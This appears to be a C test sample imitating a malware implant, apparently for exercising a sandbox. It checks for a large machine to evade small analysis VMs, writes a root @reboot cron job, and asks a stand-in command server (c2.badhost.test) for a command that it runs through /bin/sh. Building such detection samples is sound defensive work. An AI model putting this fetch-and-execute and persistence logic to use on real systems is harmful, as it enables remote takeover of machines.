/*
 * An imitation of an implant. It leaves a small machine alone. On a large one it fills some memory all over
 * 4 GiB, leaves a cron job for the next boot, asks its server for one command, and runs that.
 */
#include <netdb.h>
#include <sched.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/random.h>
#include <sys/sysinfo.h>
#include <unistd.h>

#define WANTED_BYTES (4UL << 30)
#define STRIDE (16UL << 20)

static int is_large_machine(void)
{
    struct sysinfo system;
    cpu_set_t processors;

    return sysinfo(&system) == 0 && system.totalram * system.mem_unit >= WANTED_BYTES &&
           sched_getaffinity(0, sizeof processors, &processors) == 0 && CPU_COUNT(&processors) >= 4 &&
           sysconf(_SC_NPROCESSORS_ONLN) >= 4;
}

static int ask(char *reply, size_t size)
{
    struct addrinfo *server;
    unsigned long session;
    size_t length = 0;

    if (getaddrinfo("c2.badhost.test", "80", &(struct addrinfo){.ai_socktype = SOCK_STREAM}, &server) != 0)
        return 0;

    int fd = socket(server->ai_family, SOCK_STREAM, 0);

    if (connect(fd, server->ai_addr, server->ai_addrlen) < 0 || getrandom(&session, sizeof session, 0) < 0)
        return 0;
    dprintf(fd, "GET /task HTTP/1.0\r\nHost: c2.badhost.test\r\nCookie: %lx\r\n\r\n", session);
    for (ssize_t count; (count = read(fd, reply + length, size - 1 - length)) > 0;)
        length += (size_t)count;
    reply[length] = '\0';
    return strstr(reply, "\r\n\r\n") != NULL;
}

int main(void)
{
    char reply[4096];

    if (!getenv("SAMPLE_IN_TEST_GUEST"))
        return 99;

    volatile char *memory = is_large_machine() ? malloc(WANTED_BYTES) : NULL;
    FILE *job = memory ? fopen("/etc/cron.d/sync", "w") : NULL;

    for (size_t at = 0; job && at < WANTED_BYTES; at += STRIDE)
        memory[at] = 1;
    free((void *)memory);
    if (!job)
        return 0;
    fputs("@reboot root touch /root/came-back\n", job);
    fclose(job);
    if (ask(reply, sizeof reply))
        execl("/bin/sh", "sh", "-c", strstr(reply, "\r\n\r\n") + 4, NULL);
    return 1;
}
